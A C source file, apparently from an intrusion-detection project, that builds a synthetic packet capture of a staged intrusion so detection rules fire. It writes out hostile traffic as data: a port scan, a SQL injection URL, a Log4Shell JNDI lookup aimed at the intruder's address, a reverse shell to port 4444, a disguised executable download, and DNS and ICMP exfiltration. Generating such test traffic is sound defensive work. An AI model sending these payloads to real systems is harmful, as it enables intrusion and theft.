/* picket-demo OUT.pcap: writes a short, made-up intrusion on which conf/starter.rules fire. */
#include "tests/support/traffic.h"

/* Outside addresses are those kept for documentation (RFC 5737). */
#define LAPTOP "192.168.1.23"
#define SERVER "192.168.1.80"
#define RESOLVER "192.168.1.1"
#define INTRUDER "203.0.113.66"
#define WEBSITE "198.51.100.7"

static void put_u16(GString *out, size_t value)
{
    g_string_append_c(out, (char)(value >> 8));
    g_string_append_c(out, (char)value);
}

static void put_bytes(GString *out, Bytes bytes)
{
    g_string_append_len(out, (const char *)bytes.at, (gssize)bytes.length);
}

static Bytes bytes_of(const GString *text)
{
    return (Bytes){ (const uint8_t *)text->str, text->len };
}

static void ask_dns(Traffic *traffic, const char *client, const char *name)
{
    g_autoptr(GString) query = g_string_new(NULL);
    put_u16(query, traffic->ip_id);
    put_bytes(query, BYTES("\1\0\0\1\0\0\0\0\0\0")); /* recursion desired, and one question */
    g_auto(GStrv) labels = g_strsplit(name, ".", -1);
    for (char **label = labels; *label; label++)
        g_string_append_printf(query, "%c%s", (int)strlen(*label), *label);
    put_bytes(query, BYTES("\0\0\1\0\1")); /* an Internet address */
    traffic_udp(traffic, client, RESOLVER ":53", bytes_of(query));
}

static void fetch(Traffic *traffic, const char *client, const char *server, const char *request, Bytes body)
{
    g_autoptr(GString) response = g_string_new(NULL);
    g_string_printf(response, "HTTP/1.1 200 OK\r\nContent-Length: %zu\r\n\r\n", body.length);
    put_bytes(response, body);

    TrafficTcp *tcp = traffic_connect(traffic, client, server);
    traffic_say(tcp, TO_SERVER, bytes_of_text(request));
    traffic_say(tcp, TO_CLIENT, bytes_of(response));
    traffic_close(tcp);
}

/* A ClientHello with one cipher suite and a server name (RFC 5246, section 7.4.1.2; RFC 6066, section 3). */
static void greet_tls(Traffic *traffic, const char *client, const char *server, const char *name)
{
    size_t length = strlen(name);
    g_autoptr(GString) hello = g_string_new("\x16\3\1");
    put_u16(hello, 56 + length);
    put_bytes(hello, BYTES("\1\0"));
    put_u16(hello, 52 + length);
    put_bytes(hello, BYTES("\3\3"
                           "thirty-two bytes, hardly random."
                           "\0\0\2\xc0\x2f\1\0"));
    put_u16(hello, 9 + length);
    put_u16(hello, 0);
    put_u16(hello, 5 + length);
    put_u16(hello, 3 + length);
    g_string_append_c(hello, 0);
    put_u16(hello, length);
    g_string_append(hello, name);

    TrafficTcp *tcp = traffic_connect(traffic, client, server);
    traffic_say(tcp, TO_SERVER, bytes_of(hello));
    traffic_close(tcp);
}

static void browse_harmlessly(Traffic *traffic)
{
    ask_dns(traffic, LAPTOP ":50001", "www.example.com");
    fetch(traffic, LAPTOP ":50002", WEBSITE ":80", "GET /logo.gif HTTP/1.1\r\nHost: www.example.com\r\n\r\n",
          BYTES("GIF89a"));
    greet_tls(traffic, LAPTOP ":50003", WEBSITE ":443", "www.example.com");
}

static void scan_ports(Traffic *traffic)
{
    for (unsigned port = 20; port < 45; port++) {
        g_autofree char *target = g_strdup_printf(SERVER ":%u", port);
        traffic_segment(traffic_tcp(traffic, INTRUDER ":40000", target), TO_SERVER,
                        (TrafficSegment){ .flags = TCP_SYN });
    }
}

static void probe_web_server(Traffic *traffic)
{
    fetch(traffic, INTRUDER ":40001", SERVER ":80",
          "GET /item?id=1%20UNION%20SELECT%20name%20FROM%20users HTTP/1.1\r\nHost: shop.example\r\n\r\n",
          BYTES("No such item"));
    fetch(traffic, INTRUDER ":40002", SERVER ":80",
          "GET / HTTP/1.1\r\nHost: shop.example\r\nUser-Agent: ${jndi:ldap://" INTRUDER "/a}\r\n\r\n",
          BYTES("Welcome"));
}

static void open_shell(Traffic *traffic)
{
    TrafficTcp *tcp = traffic_connect(traffic, SERVER ":51000", INTRUDER ":4444");
    traffic_say(tcp, TO_CLIENT, BYTES("id\n"));
    traffic_say(tcp, TO_SERVER, BYTES("uid=0(root) gid=0(root) groups=0(root)\n"));
    traffic_close(tcp);
}

static void download_program(Traffic *traffic)
{
    static const uint8_t headers[256] = { 'M', 'Z', [0x3c] = 0x80, [0x80] = 'P', 'E' };
    fetch(traffic, SERVER ":51001", INTRUDER ":8080",
          "GET /kitten.png HTTP/1.1\r\nHost: " INTRUDER "\r\n\r\n", (Bytes){ headers, sizeof headers });
}

static void call_home(Traffic *traffic)
{
    greet_tls(traffic, SERVER ":51002", INTRUDER ":443", "picket-demo.duckdns.org");
}

static void smuggle_through_dns(Traffic *traffic)
{
    for (unsigned char part = 0; part < 6; part++) {
        g_autofree char *noise = g_compute_checksum_for_data(G_CHECKSUM_SHA256, &part, 1);
        g_autofree char *name = g_strdup_printf("%.60s.files.example", noise);
        ask_dns(traffic, SERVER ":51003", name);
    }
}

static void smuggle_through_ping(Traffic *traffic)
{
    traffic_icmp(traffic, SERVER, INTRUDER, 8, 0, BYTES("\0\1\0\1 the start of a file: PRIVATE KEY-----\n"));
    traffic_fragment(traffic, 16);
}

int main(int argc, char **argv)
{
    static void (*const scenes[])(Traffic *) = {
        browse_harmlessly, scan_ports, probe_web_server,    open_shell,
        download_program,  call_home,  smuggle_through_dns, smuggle_through_ping,
    };
    if (argc != 2) {
        g_printerr("usage: picket-demo OUT.pcap\n");
        return 2;
    }
    g_autoptr(Traffic) traffic = traffic_new();
    for (size_t i = 0; i < G_N_ELEMENTS(scenes); i++) {
        scenes[i](traffic);
        traffic->now += 5 * SECOND;
    }
    traffic_save(traffic, argv[1]);
    return 0;
}
